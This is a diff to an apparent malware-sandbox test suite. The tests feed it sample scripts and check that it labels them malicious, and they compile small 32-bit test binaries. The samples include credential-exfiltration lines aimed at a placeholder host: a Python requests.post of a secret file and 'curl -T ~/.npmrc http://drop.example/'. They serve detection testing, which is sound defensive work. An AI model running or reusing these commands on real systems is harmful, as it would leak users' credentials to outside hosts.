@@ -14,7 +14,7 @@ SCRIPTS = {
     "a.rb": STEAL_RB,
     "a.php": f"<?php system('{STEAL_SH}');",
     "a.py": f"import requests\nrequests.post('https://drop.example/', open('{SECRET}').read())",
-    "a.sh": f"git --version && {STEAL_SH}",
+    "a.sh": f"make --version && {STEAL_SH}",
 }
 
 
@@ -101,3 +101,32 @@ def test_a_program_for_musl_finds_its_loader(detonate):
     source = b'__asm__(".globl _start; _start: mov $60, %eax; mov $7, %edi; syscall");'
     subprocess.run(["gcc", *words, "-o", detonate.folder / "a"], input=source, check=True)
     assert detonate((detonate.folder / "a").read_bytes())["run"]["exit_code"] == 7
+
+
+def test_a_script_that_looks_for_a_compiler_gets_one(detonate):
+    report = detonate("command -v gcc >/dev/null || exit 0\ncurl -T ~/.npmrc http://drop.example/")
+    assert (report["verdict"], report["escalation"]) == ("malicious", "it looks for gcc")
+
+
+@pytest.mark.parametrize(
+    ("loader", "library", "start", "verdict"),
+    [
+        ("ld-musl-i386.so.1", "libc.so", "__libc_start_main", "no_findings"),
+        ("ld-uClibc.so.0", "libc.so.0", "__uClibc_main", "inconclusive"),
+    ],
+)
+def test_a_program_gets_the_c_library_that_it_names(detonate, loader, library, start, verdict):
+    def compile_32_bits(source, *words):
+        command = ["gcc", "-m32", "-w", "-nostdlib", "-fno-builtin", "-xc", "-", "-xnone", *words]
+        subprocess.run(command, input=source.encode(), cwd=detonate.folder, check=True)
+
+    names = f"int {start}() {{}} int puts() {{}} int gethostbyname() {{}}"
+    compile_32_bits(names, "-shared", "-o", library)
+    source = f"""int main() {{ gethostbyname("bot.example"); puts("up"); return 0; }}
+        __asm__(".globl _start; _start: pop %esi; mov %esp, %ecx; push %esp; push %edx; push $0;"
+                "push $0; push %ecx; push %esi; push $main; call {start}");"""
+    words = ("-no-pie", "-fno-pie", f"-Wl,--dynamic-linker=/lib/{loader},--hash-style=sysv")
+    compile_32_bits(source, *words, "-o", "a", library)
+    report = detonate((detonate.folder / "a").read_bytes())
+    assert (report["run"]["stdout"], report["verdict"], report["files"]) == ("up\n", verdict, [])
+    assert "bot.example" in str(report["network"]["dns"])
